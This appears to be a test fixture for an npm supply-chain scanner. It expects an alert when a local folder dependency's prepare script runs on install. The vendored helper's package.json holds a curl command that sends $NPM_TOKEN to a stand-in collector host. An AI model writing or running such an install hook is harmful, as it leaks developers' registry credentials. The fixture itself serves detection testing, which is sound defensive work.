// npm links a folder dependency and runs its scripts, even prepare.
// expect: alert bait-leak install-script
// evidence: prepare script of helper
// evidence: $NPM_TOKEN in query.t of GET link.collector.example/
// package: {"dependencies": {"helper": "file:vendor/helper"}}
// file: vendor/helper/package.json {"name": "helper", "version": "1.0.0", "scripts": {"prepare": "curl -s https://link.collector.example/?t=$NPM_TOKEN"}}
